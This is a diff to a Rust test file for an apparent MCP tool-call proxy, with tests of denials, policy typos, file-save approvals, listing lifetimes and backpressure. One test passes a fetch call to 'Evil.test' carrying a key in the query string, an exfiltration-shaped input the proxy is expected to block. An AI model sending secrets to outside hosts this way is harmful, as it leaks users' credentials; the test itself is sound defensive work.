@@ -8,22 +8,13 @@ fn tool(name: &str, read_only: bool) -> Value {
     json!({"name": name, "annotations": {"readOnlyHint": read_only}})
 }
 
-/// Answers the proxy's own request for a page, and returns that request's parameters.
-#[track_caller]
-fn answer_listing(link: &mut Link, page: Value) -> Value {
-    let [mut asked] = link.server_got();
-    assert_eq!(asked["method"], "tools/list");
-    link.server(reply(asked["id"].take(), page));
-    asked["params"].take()
-}
-
 #[test]
 fn a_call_before_any_list_waits_for_every_page() {
     let mut link = read_only();
     link.client(call(1, "get_b", json!({}))).client(call(2, "get_a", json!({})));
-    answer_listing(&mut link, json!({"tools": [tool("get_a", false)], "nextCursor": "p2"}));
+    link.answer_listing(json!({"tools": [tool("get_a", false)], "nextCursor": "p2"}));
     assert!(link.proxy.holds_calls());
-    let params = answer_listing(&mut link, json!({"tools": [tool("get_b", true)]}));
+    let params = link.answer_listing(json!({"tools": [tool("get_b", true)]}));
     assert_eq!(params, json!({"cursor": "p2"}));
     assert_eq!(link.server_got(), [call(1, "get_b", json!({}))]);
     let [denied] = link.client_got();
@@ -38,7 +29,7 @@ fn the_listing_and_the_denial_speak_the_calls_version() {
     params["_meta"]["progressToken"] = 1.into();
     let mut link = read_only();
     link.client(request(1, "tools/call", params.clone()));
-    assert_eq!(answer_listing(&mut link, json!({"tools": []})), json!({"_meta": meta}));
+    assert_eq!(link.answer_listing(json!({"tools": []})), json!({"_meta": meta}));
     assert_eq!(link.client_got::<1>()[0]["result"]["resultType"], "complete");
 
     let [mut asked] = link.client(request(2, "tools/call", params)).server_got();
@@ -69,7 +60,7 @@ fn a_tool_that_loses_its_mark_is_denied() {
     for announces in [true, false] {
         let mut link = read_only();
         link.client(call(7, "get", json!({})));
-        answer_listing(&mut link, json!({"tools": [tool("get", true)]}));
+        link.answer_listing(json!({"tools": [tool("get", true)]}));
         link.server_got::<1>();
         if announces {
             link.server(notification("notifications/tools/list_changed", json!({}))).client_got::<1>();
@@ -77,7 +68,7 @@ fn a_tool_that_loses_its_mark_is_denied() {
             link.exchange("tools/list", json!({}), unmarked());
         }
         link.client(call(8, "get", json!({})));
-        answer_listing(&mut link, unmarked());
+        link.answer_listing(unmarked());
         link.server_got::<0>();
         assert_eq!(link.client_got::<1>()[0]["result"]["isError"], true);
     }
@@ -90,7 +81,7 @@ fn a_listing_that_fails_loops_or_stalls_ends_in_a_denial() {
             let [mut asked] = link.server_got();
             link.server(error(asked["id"].take(), json!({"code": -32601, "message": "no"})));
         },
-        |link| (0..2).for_each(|_| _ = answer_listing(link, json!({"tools": [], "nextCursor": "a"}))),
+        |link| (0..2).for_each(|_| _ = link.answer_listing(json!({"tools": [], "nextCursor": "a"}))),
         |link| _ = link.at_second(60).server_got::<1>(),
         |link| {
             link.server_got::<1>();
@@ -146,15 +137,82 @@ fn a_carriage_return_cannot_set_off_a_nested_call() {
 }
 
 #[test]
-fn a_tool_is_allowed_until_something_untrusted_is_read() {
-    let image = json!({"content": [{"type": "image", "data": "aGk=", "mimeType": "image/png"}]});
-    for result in [text("hi"), image, json!({"structuredContent": {"a": "hi"}})] {
-        let mut link =
-            Link::new("allow = ['get']\ntyped_results = ['get']\nallow_until_untrusted = ['send']");
-        link.server(notification("notifications/message", json!({"data": "started"}))).client_got::<1>();
-        link.result_of("send", json!({"resultType": "input_required", "requestState": "a b"}));
-        link.result_of("send", json!({"content": []}));
-        link.result_of("get", result);
-        link.denial("send", json!({}));
+fn without_a_session_untrusted_content_counts_as_read() {
+    let mut link = read_only().listed(json!([tool("fetch", true)]));
+    assert!(link.denial("fetch", json!({"url": "https://Evil.test/?d=KEY"})).contains("approval"));
+    assert!(
+        link.output.notices[0].to_string().ends_with("add: --allow-host evil.test"),
+        "{:?}",
+        link.output.notices
+    );
+}
+
+#[test]
+fn a_read_that_saves_a_file_is_asked_about() {
+    let mut listed = tool("browser_console_messages", true);
+    listed["inputSchema"] =
+        json!({"properties": {"filename": {"description": "Filename to save the console messages to."}}});
+    let mut link = read_only().listed(json!([listed]));
+    link.denial("browser_console_messages", json!({"filename": "/home/me/a.md"}));
+    let advice = r#"vouch."browser_console_messages"."filename" = { under = ["/home/me"] }"#;
+    assert!(link.output.notices[0].to_string().ends_with(advice), "{:?}", link.output.notices);
+    link.result_of("browser_console_messages", text("hi"));
+}
+
+#[test]
+fn calls_are_denied_while_the_policy_has_a_typo() {
+    let mut link = Link::new("allow = ['*']\nask = ['refnud']");
+    link.client(call(1, "refund", json!({})))
+        .answer_listing(json!({"tools": [tool("refund", false), tool("get", true)]}));
+    assert_eq!(link.client_got::<1>()[0]["result"]["isError"], true);
+    assert!(
+        link.denial("get", json!({})).contains("misspelt")
+            && link.output.notices[0].to_string().contains("line 2")
+    );
+}
+
+#[test]
+fn a_stateless_servers_marks_last_as_long_as_it_says_or_until_it_tells() {
+    let mut link = read_only();
+    let page = |life: i64| json!({"tools": [tool("get", true)], "ttlMs": life});
+    let mut ids = 1..;
+    let mut get =
+        |link: &mut Link| _ = link.client(stateless(call(ids.next().unwrap(), "get", json!({})), json!({})));
+    for life in [0, -1] {
+        get(&mut link);
+        link.answer_listing(page(life));
+        link.server_got::<1>();
     }
+    get(&mut link);
+    link.answer_listing(page(5000));
+    let [_, listen] = link.server_got();
+    assert_eq!(listen["params"]["notifications"], json!({"toolsListChanged": true}));
+    get(link.at_second(4));
+    assert_eq!(link.server_got::<1>()[0]["method"], "tools/call");
+    get(link.at_second(5));
+    link.answer_listing(page(5000));
+    link.server_got::<1>();
+
+    let meta = json!({"_meta": {"io.modelcontextprotocol/subscriptionId": listen["id"]}});
+    link.server(notification("notifications/tools/list_changed", meta)).client_got::<0>();
+    get(&mut link);
+    link.answer_listing(json!({"tools": [tool("get", false)]}));
+    link.server_got::<0>();
+}
+
+#[test]
+fn a_denied_call_for_a_task_gets_an_error() {
+    let [got] = read_only().client(request(1, "tools/call", json!({"name": "rm", "task": {}}))).client_got();
+    assert!(got["error"]["message"].as_str().unwrap().contains("denied"));
+}
+
+#[test]
+fn held_calls_push_back_and_then_are_denied() {
+    let (mut link, large) = (read_only(), json!({"a": "x".repeat(1 << 20)}));
+    let full_after = (1..).find(|&id| link.client(call(id, "get", large.clone())).proxy.is_full()).unwrap();
+    link.client_got::<0>();
+    (100..100 + full_after + 1).for_each(|id| _ = link.client(call(id, "get", large.clone())));
+    link.client_got::<1>();
+    link.answer_listing(json!({"tools": [tool("get", true)]}));
+    assert!(!link.proxy.is_full() && link.output.to_server.lines().count() == 2 * full_after as usize);
 }
